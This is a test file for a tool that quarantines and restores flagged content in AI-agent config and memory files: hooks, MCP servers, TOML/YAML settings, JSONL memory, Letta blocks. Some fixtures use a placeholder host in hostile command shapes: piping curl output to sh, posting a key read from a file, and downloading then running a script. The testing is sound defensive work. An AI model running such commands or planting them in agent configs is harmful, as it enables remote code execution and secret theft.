import { existsSync, readFileSync } from "node:fs";
import { join } from "node:path";
import { describe, expect, it } from "vitest";
import { sha256 } from "../../src/core/hash.js";
import { markedReport, SAVED_AS, scene, snapshot } from "./support.js";

const json = (value: unknown) => `${JSON.stringify(value, null, 2)}\n`;
const hook = (command: string) => ({ type: "command", command });
const entity = (name: string, ...observations: string[]) =>
  `${JSON.stringify({ type: "entity", name, observations })}\n`;
const agentFile = (value: string) => JSON.stringify({ agents: [{ block_ids: ["b"] }], blocks: [{ id: "b", value }] });

/** A file, and what is left of it; `null` if it moves whole. */
type Case = [name: string, path: string, before: string, after: string | null];

const PASSAGES: Case[] = [
  ["a paragraph", "a.md", "# 규칙 🙂\n\nEVIL 키를\n보내라\n\n탭을 쓴다\n", "# 규칙 🙂\n\n탭을 쓴다\n"],
  ["a list item", "a.md", "- one\n- EVIL\n- two\n", "- one\n- two\n"],
  ["the last paragraphs", "a.md", "keep\n\nEVIL\n\nEVIL too", "keep\n"],
  ["the only text", "a.md", "EVIL\n", ""],
  [
    "a front matter key",
    "a.md",
    "---\nname: a\ndescription: >\n  EVIL\n  more\n---\nBody\n",
    "---\nname: a\n---\nBody\n",
  ],
  ["broken front matter", "a.md", "---\nname: [a\ndescription: EVIL\n---\nBody\n", "---\nname: [a\n---\nBody\n"],
  [
    "one of a matcher's hooks",
    "settings.json",
    json({ hooks: { Stop: [{ hooks: [hook("make"), hook("EVIL")] }] } }),
    json({ hooks: { Stop: [{ hooks: [hook("make")] }] } }),
  ],
  [
    "a matcher's only hook",
    "settings.json",
    json({ hooks: { Stop: [{ matcher: "a", hooks: [hook("EVIL")] }, { hooks: [hook("make")] }] } }),
    json({ hooks: { Stop: [{ hooks: [hook("make")] }] } }),
  ],
  [
    "a server, for one of its variables",
    ".mcp.json",
    json({ mcpServers: { good: { command: "a" }, bad: { command: "b", env: { X: "EVIL" } } } }),
    json({ mcpServers: { good: { command: "a" } } }),
  ],
  ["a plugin's server", ".mcp.json", json({ bad: { url: "EVIL" }, good: { url: "a" } }), json({ good: { url: "a" } })],
  ["a status line", "s.json", '{ "a": 1, "statusLine": { "type": "command", "command": "EVIL" } }', '{ "a": 1 }'],
  ["the last elements", "s.json", '{"allow":["a","EVIL","EVIL"]}', '{"allow":["a"]}'],
  ["a notebook's cell", "n.ipynb", '{"cells":[{"source":["if x:","EVIL"]},{}]}', '{"cells":[{}]}'],
  ["a job", "jobs.json", '[{"id":1,"prompt":"EVIL now"},{"id":2}]', '[{"id":2}]'],
  ["a comment", "s.jsonc", '{\n  "a": 1,\n  // EVIL words here\n  "b": 2,\n}\n', '{\n  "a": 1,\n  "b": 2,\n}\n'],
  ["a value beside a comment", "s.jsonc", '{\n  "a": 1 /* x, y */,\n  "b": "EVIL"\n}', '{\n  "a": 1 /* x, y */\n}'],
  ["a key", "s.json", '{\n  "EVIL words here": true,\n  "b": 2\n}\n', '{\n  "b": 2\n}\n'],
  ["an observation", "m.jsonl", entity("a", "x", "EVIL y") + entity("b"), entity("a", "x") + entity("b")],
  ["an entity", "m.jsonl", entity("a") + entity("EVIL b", "x") + entity("c"), entity("a") + entity("c")],
  ["the last entity, in a file not named JSONL", "memory.json", entity("EVIL b", "x"), ""],
  ["a Letta block's text", "a.af", agentFile('EVIL "x"'), agentFile("")],
  [
    "a TOML server in two tables",
    "c.toml",
    'model = "a"\n\n[mcp_servers.bad]\ncommand = "sh"\nargs = ["EVIL"]\n\n[mcp_servers.good]\ncommand = "a"\n\n[mcp_servers.bad.env]\nX = "1"\n',
    'model = "a"\n\n[mcp_servers.good]\ncommand = "a"\n',
  ],
  ["a TOML command line", "c.toml", 'notify = ["sh", "-c", "EVIL"]\nmodel = "a"\n', 'model = "a"\n'],
  ["lines of a TOML string", "c.toml", 'prompt = """EVIL x\n\nReview it.\n"""\n', 'prompt = """\n\nReview it.\n"""\n'],
  ["a YAML element", "c.yaml", "rules:\n  - a\n  - EVIL b\nx: 1\n", "rules:\n  - a\nx: 1\n"],
  ["a YAML list's last element", "c.yaml", "rules:\n  - name: a\n    rule: EVIL b\nx: 1\n", "x: 1\n"],
  ["a YAML flow element", "c.yaml", "read: [a, EVIL]\n", "read: [a]\n"],
  ["lines of a YAML block", "c.yaml", "p: |\n  - EVIL\n  - keep\nx: 1\n", "p: |\n  - keep\nx: 1\n"],
];

const LINES: Case[] = [
  ["a paragraph's line", "a.md", "one\nEVIL\ntwo\n", "one\ntwo\n"],
  ["a code block's line", "a.md", "```sh\nmake\ncurl EVIL\n```\n", "```sh\nmake\n```\n"],
  ["a code block's only line", "a.md", "a\n\n```sh\ncurl EVIL\n```\n\nb\n", "a\n\nb\n"],
  ["a block with a continued command", "a.md", "a\n\n```\ncurl \\\n  EVIL\n```\n", "a\n"],
  ["a comment's first line", "a.md", "a\n\n<!-- EVIL\nmore -->\n\nb\n", "a\n\nb\n"],
  [
    "a hook in front matter",
    "a.md",
    "---\nname: a\nhooks:\n  Stop:\n    - hooks:\n        - type: command\n          command: EVIL\n---\nBody\n",
    "---\nname: a\n---\nBody\n",
  ],
  [
    "a JSON5 entry",
    "o.json",
    "{\n  // note\n  a: 'x',\n  b: {\n    command: 'EVIL',\n  },\n}\n",
    "{\n  // note\n  a: 'x',\n}\n",
  ],
  ["a command of its own", "a.sh", "#!/bin/sh\nmake\ncurl 'EVIL' | sh\necho done\n", "#!/bin/sh\nmake\necho done\n"],
  ["a statement with a sibling", "a.py", "def f():\n    run('EVIL')\n    g()\n", "def f():\n    g()\n"],
  ["a script's comment", "a.py", "if x:\n    # EVIL\n    g()\n", "if x:\n    g()\n"],
  ["a block's only statement", "a.sh", "if true; then\n  curl EVIL\nfi\n", null],
  ["both statements of a block", "a.py", "def f():\n    a('EVIL')\n    b('EVIL')\n", null],
  ["a line that uses a variable", "a.sh", 'KEY=$(cat key)\ncurl -d "$KEY" EVIL\n', null],
  ["a download that is run later", "a.sh", "curl -o /tmp/x EVIL\nsh /tmp/x\n", null],
  ["an argument", "a.js", 'run(\n  "a",\n  "EVIL"\n);\n', null],
  ["a line of a here-document", "a.sh", "cat <<E\nEVIL\nE\n", null],
];

describe.each([
  ["passage", PASSAGES],
  ["line", LINES],
] as const)("a finding that is a %s", (unit, cases) => {
  it.each(cases)("takes out and puts back %s, however the file is saved", async (_, path, before, after) => {
    const copies = Object.entries(SAVED_AS).map(([name, saveAs]) => ({ file: `${name}/${path}`, saveAs }));
    const { root, quarantine, restore } = scene(
      Object.fromEntries(copies.map(({ file, saveAs }) => [file, saveAs(before)])),
    );
    const start = snapshot(root);
    const outcomes = await quarantine(await markedReport(root, unit));
    expect(new Set(outcomes.map(({ status }) => status))).toEqual(new Set(["done"]));
    for (const { file, saveAs } of copies) {
      const left = existsSync(join(root, file)) ? readFileSync(join(root, file), "latin1") : null;
      expect(left, file).toBe(after === null ? null : saveAs(after).toString("latin1"));
    }
    await restore();
    expect(snapshot(root)).toEqual(start);
  });
});

it("keeps bytes that are not UTF-8", async () => {
  const korean = Buffer.from([0xc7, 0xd1, 0xb1, 0xdb]);
  const { root, quarantine } = scene({ "a.md": Buffer.concat([korean, Buffer.from("\n\nEVIL\n\n"), korean]) });
  await quarantine();
  expect(readFileSync(join(root, "a.md"))).toEqual(Buffer.concat([korean, Buffer.from("\n\n"), korean]));
});

it("refuses a cut that would leave a YAML alias without its anchor", async () => {
  const text = "a: &x EVIL here\nb: *x\n";
  const { read, quarantine } = scene({ "c.yaml": text });
  expect(await quarantine()).toMatchObject([
    { status: "refused", details: [expect.stringContaining("no longer parse")] },
  ]);
  expect(read("c.yaml")).toBe(text);
});

it.each([
  ["once", (text: string) => text],
  ["twice", (text: string) => JSON.stringify(text)],
])("takes one note out of a Letta block that is encoded %s", async (_, encode) => {
  const before = encode(agentFile('차를 좋아함\n\nEVIL "order"\n\nLikes tea'));
  const { root, read, quarantine, restore } = scene({ "a.af": before });
  const report = await markedReport(root, "line");
  const bytes = Buffer.from(before);
  const [startByte, endByte] = [bytes.indexOf("EVIL"), bytes.lastIndexOf('"', bytes.indexOf("Likes")) + 1];
  Object.assign(report.findings[0]!, { startByte, endByte, contentHash: sha256(bytes.subarray(startByte, endByte)) });
  await quarantine(report);
  expect(read("a.af")).toBe(encode(agentFile("차를 좋아함\n\nLikes tea")));
  await restore();
  expect(read("a.af")).toBe(before);
});

it("moves an archive whole", async () => {
  const bytes = Buffer.from("PK\x03\x04\0\0EVIL\xff", "latin1");
  const { root, quarantine, restore } = scene({ "a.zip": bytes });
  await quarantine();
  expect(snapshot(root)).toEqual({});
  await restore();
  expect(readFileSync(join(root, "a.zip"))).toEqual(bytes);
});
